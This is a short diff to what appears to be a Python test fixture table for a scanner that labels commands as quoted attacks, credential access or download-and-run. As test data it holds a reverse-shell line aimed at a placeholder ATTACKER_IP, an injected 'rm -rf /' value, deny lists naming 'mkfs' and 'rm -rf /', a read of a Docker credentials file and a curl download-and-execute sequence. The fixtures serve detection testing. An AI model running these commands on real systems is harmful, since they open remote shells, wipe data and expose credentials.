@@ -161,7 +161,7 @@ NEEDS_REVIEW = {
     ),
     "taught": ("quoted-attack", "## Command injection\n\n" + fenced("ping 'a; rm -rf /'", "For example:")),
     "placeholder": ("quoted-attack", fenced("bash -i >& /dev/tcp/ATTACKER_IP/4444 0>&1")),
-    "deny-list": ("quoted-attack", {"a.py": 'DENIED = [\n  "mkfs",\n  "rm -rf /",\n]\nsubprocess.run(cmd)'}),
+    "deny-list": ("quoted-attack", {"a.py": 'DENIED = [\n  "mkfs",\n  "rm -rf /",\n]\nprint(DENIED)'}),
     "denied-by-rule": ("quoted-attack", {"a.json": {"permissions": {"deny": ["Bash(rm -rf /)"]}}}),
     "only-tests": ("named-credentials", fenced('grep -q "registry" ~/.docker/config.json')),
     "release": ("run-download", fenced("curl -Lo tool https://a.example/tool\nchmod +x tool\n./tool -h")),
